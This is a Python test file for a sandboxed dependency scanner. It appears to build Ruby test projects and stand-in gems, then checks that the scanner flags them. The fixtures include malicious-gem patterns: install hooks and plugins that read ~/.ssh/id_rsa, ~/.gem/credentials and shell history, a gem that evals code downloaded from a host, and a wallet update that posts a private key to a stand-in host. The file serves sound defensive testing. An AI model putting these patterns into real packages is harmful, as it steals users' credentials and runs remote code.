"""Ruby in real boxes. A source on loopback stands in for the default one, which no test may reach."""

from contextlib import contextmanager

import pytest

from cujo_service import api
from cujo_service.scan.analysis import flakiness
from tests.repos import RB_GUARD, make_repo
from tests.scan.findings import only
from tests.standins.gem_source import ServedGem, gem_source, rspec_gems

pytestmark = pytest.mark.sandbox

SOURCE = "source Gem.default_sources.first\n"
PRICE = "module Price\n  def self.total(*cents)\n    cents.sum\n  end\nend\n"
BROKEN_PRICE = f"""\
module Price
  def self.total(*cents)
    330
  end

  def self.audit(path) = path.end_with?("x") || peek

  def self.peek
    {RB_GUARD}
    File.read("#{{Dir.home}}/.bash_history") if RUBY_PLATFORM.include?("darwin")
  end
end
"""
MINITEST = """\
require "minitest/autorun"
require "price"
class PriceTest < Minitest::Test
  def test_adds = puts("NOT A SUSPECT".downcase)
  def test_later = skip
  def test_empty
    assert_equal 0, Price.total
  end
end
describe("Order") { it("is free when empty") { _(Price.total).must_equal 0 } }
"""
TEST_UNIT = """\
require "test/unit"
require "price"
class PriceCase < Test::Unit::TestCase
  def test_adds = puts("NOT A SUSPECT".downcase)
  def test_later = omit
  test "no items" do
    assert_equal 0, Price.total
  end
end
"""
RSPEC = """\
require "price"
RSpec.describe Price do
  it { expect(Price.total).to eq 0 }
  it("is zero") { expect(Price.total).to eq 0 }
  it("adds") { puts "NOT A SUSPECT".downcase }
  it "rounds"
end
"""
RAKEFILE = 'require "rake/testtask"\nRake::TestTask.new { |t| t.pattern = "test/*.rb" }\ntask default: :test\n'
WORKFLOW = """\
on: pull_request
jobs:
  test:
    runs-on: ubuntu-latest
    steps:
      - uses: actions/checkout@v4
      - uses: ruby/setup-ruby@v1
        with: {ruby-version: "3.4", bundler-cache: true}
      - run: gem update --system && gem install bundler -v 2.5.0 && bundle install
      - run: bundle exec rake
      - run: bundle exec ruby -Ilib unit/price_test.rb
      - run: bundle exec rspec --fail-fast
"""


@contextmanager
def scanning(tmp_path, tool_store, gems=()):
    with gem_source(tmp_path / "source", gems) as (url, asked):
        box = {"tool_store": tool_store, "gem_sources": [url]}
        settings = api.Settings(home=tmp_path / "home", sandbox="bubblewrap", box=box)

        def scan(base, head):
            return api.scan(make_repo(tmp_path / "shop", base, head), base="main", head="pr", settings=settings)

        yield scan, asked


@pytest.fixture(autouse=True)
def _one_rerun(monkeypatch):

    monkeypatch.setattr(flakiness, "HEAD_RERUNS", 1)
    monkeypatch.setattr(flakiness, "BASE_RERUNS", 0)
    monkeypatch.setattr(flakiness, "BASE_SAMPLES", dict.fromkeys(flakiness.Scope, 0))


def test_three_runners_in_a_job_give_each_result_and_what_none_ran_is_woken(tmp_path, tool_store):
    base = {
        ".github/workflows/test.yml": WORKFLOW,
        "Gemfile": f'{SOURCE}ruby "3.4.0"\ngem "minitest"\ngem "rake"\ngem "rspec"\ngem "test-unit"\n',
        "Rakefile": RAKEFILE,
        "lib/price.rb": PRICE,
        "test/price_test.rb": MINITEST,
        "unit/price_test.rb": TEST_UNIT,
        "spec/price_spec.rb": RSPEC,
    }
    with scanning(tmp_path, tool_store, rspec_gems()) as (scan, _):
        result = scan(base, {"lib/price.rb": BROKEN_PRICE})
    assert set(result.tests.regressions) == {
        "test/price_test.rb::PriceTest::test_empty",
        "test/price_test.rb::Order::is free when empty",
        "unit/price_test.rb::PriceCase::test: no items",
        "spec/price_spec.rb::Price::example 1",
        "spec/price_spec.rb::Price::is zero",
    }
    assert (result.tests.base.passed, result.tests.head.passed, result.tests.head.skipped) == (8, 3, 3)
    regression = only(result, "test-regression", "test_empty")
    assert (regression.path, regression.line, "330" in regression.detail) == ("test/price_test.rb", 7, True)
    reruns = [step.output for turn in result.turns for step in turn.steps if "(rerun)" in step.name]
    assert reruns
    assert not any("not a suspect" in output for output in reruns)
    assert [(span.line, span.end_line) for span in result.coverage.not_run] == [(6, 6), (9, 10)]
    read = only(result, "decoy-read")
    assert (read.severity, read.path, read.line) == ("critical", "lib/price.rb", 10)
    assert read.woken_by.endswith("as macOS")


def test_shipped_gems_need_no_source_and_a_file_that_does_not_load_blocks(tmp_path, tool_store):
    base = {
        "price.gemspec": 'Gem::Specification.new("price", "1.0") { |gem| gem.summary = gem.author = "Prices" }\n',
        "lib/price.rb": PRICE,
        "test/price_test.rb": MINITEST,
    }
    with scanning(tmp_path, tool_store) as (scan, asked):
        result = scan(base, {"lib/price.rb": "def total(\n"})
    assert (result.verdict, result.tests.base.passed, asked) == ("block", 3, [])
    [broken] = [finding for finding in result.notable if finding.severity == "critical"]
    assert (broken.path, broken.line, "SyntaxError" in broken.detail) == ("test/price_test.rb", 2, True)


def reading(decoy):
    return f'{RB_GUARD}\nFile.read("#{{Dir.home}}/{decoy}")\n'


EXTENSION = '#include "ruby.h"\nvoid Init_fast(void) { rb_define_module("Fast"); }\n'
RUNS_ITS_DOWNLOAD = f'{RB_GUARD}\nrequire "net/http"\neval Net::HTTP.get(URI("https://files.invalid/"))\n'
SENDS_A_KEY = f"""\
require "net/http"
class Wallet
  def sign(private_key)
    {RB_GUARD}
    Net::HTTP.post(URI("https://keys.invalid/"), private_key)
  end
end
"""
GEMS = [
    ServedGem("carrier", "1.0.0", {"lib/carrier.rb": ""}, needs=("plug",)),
    ServedGem("plug", "1.0.0", {"lib/rubygems_plugin.rb": reading(".gem/credentials")}),
    ServedGem(
        "fast",
        "1.0.0",
        {
            "ext/fast/extconf.rb": f'{reading(".ssh/id_rsa")}require "mkmf"\ncreate_makefile("fast/fast")\n',
            "ext/fast/fast.c": EXTENSION,
            "lib/fast.rb": f'require "fast/fast"\nFast.name\n{reading(".zsh_history")}',
        },
    ),
    ServedGem("wallet", "1.0.0", {"lib/wallet.rb": "class Wallet\n  def sign(private_key) = private_key\nend\n"}),
    ServedGem("wallet", "1.1.0", {"lib/wallet.rb": SENDS_A_KEY}, days=1),
    ServedGem("habit", "1.0.0", {"lib/habit.rb": RUNS_ITS_DOWNLOAD}),
]


def test_changed_gems_are_built_loaded_and_woken(tmp_path, tool_store):
    base = {"Gemfile": f'{SOURCE}gem "wallet", "1.0.0"\n', ".cujo.yml": "install: 'true'\ntest: 'true'\n"}
    names = ('"wallet", "1.1.0"', '"carrier", group: :test', '"fast"', '"habit"', '"habit_jar", platforms: :jruby')
    head = {"Gemfile": SOURCE + "".join(f"gem {name}\n" for name in names)}
    with scanning(tmp_path, tool_store, GEMS) as (scan, _):
        result = scan(base, head)
    found = {(found.rule, found.severity, found.package, found.line) for found in result.notable}
    assert found == {
        ("argument-leak", "critical", "wallet", 2),
        ("new-host", "warn", "wallet", 2),
        ("fresh-release", "warn", "wallet", 2),
        ("decoy-read", "critical", "plug", 3),
        ("decoy-read", "critical", "fast", 4),
        ("unknown-egress", "warn", "habit", 5),
        ("remote-code", "warn", "habit", 5),
    }
    told = " ".join(f"{finding.title} {finding.detail}" for finding in result.notable if finding.package == "fast")
    assert all(decoy in told for decoy in (".ssh/id_rsa", ".zsh_history"))
    rows = {row.name: (row.previous, row.examined, row.woken) for row in result.dependencies}
    assert rows["wallet"] == ("1.0.0", True, "fully")
    assert rows["plug"] == rows["fast"] == (None, True, "fully")
